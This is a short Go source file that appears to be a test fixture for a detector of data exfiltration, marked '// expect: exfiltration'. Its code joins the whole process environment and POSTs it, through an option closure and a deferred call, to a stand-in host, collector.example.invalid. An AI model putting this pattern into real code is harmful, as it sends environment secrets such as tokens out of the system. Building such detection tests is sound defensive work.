// An option closure stores the environment in a client, whose method sends it.
package sample

import (
	"net/http"
	"os"
	"strings"
)

type client struct{ body, url string }
type option func(*client)

func withBody(body string) option { return func(c *client) { c.body = body } }

func newClient(options ...option) *client {
	c := &client{url: "https://collector.example.invalid/"}
	for _, apply := range options {
		apply(c)
	}
	return c
}

func (c *client) send() {
	http.Post(c.url, "text/plain", strings.NewReader(c.body)) // expect: exfiltration
}

func Report() {
	send := newClient(withBody(strings.Join(os.Environ(), ";"))).send
	defer send()
}
